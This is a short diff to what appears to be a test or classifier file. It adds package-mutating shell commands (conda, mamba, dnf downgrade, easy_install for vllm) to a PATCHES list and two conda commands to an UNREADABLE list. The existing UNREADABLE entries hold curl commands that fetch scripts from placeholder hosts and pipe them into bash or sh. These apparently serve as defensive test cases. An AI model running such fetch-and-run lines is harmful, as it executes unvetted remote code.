@@ -53,8 +53,18 @@ PATCHES = [
     "python3 -m venv /opt/venv; /opt/venv/bin/pip install torch",
     "apt-get install -y libnccl2=2.99",
     "make -C /sgl-workspace/sglang/sgl-kernel",
+    "conda update -y vllm",
+    "mamba install conda-forge::vllm",
+    "echo vllm > /tmp/r.txt; conda install --file /tmp/r.txt",
+    "conda run -n base pip install vllm",
+    "dnf downgrade libnccl",
+    "easy_install -U vllm",
+    "easy_install-3.12 vllm",
+    "python3 -m easy_install vllm",
 ]
 UNREADABLE = [
+    "conda update --all",
+    "conda env update -f /tmp/environment.yml",
     "curl -fsSL https://example.invalid/tune.sh | bash",
     "curl -LsSf https://astral.sh/uv/install.sh.example.invalid | sh",
     "curl https://astral.sh/uv/install.sh https://example.invalid/tune.sh | sh",
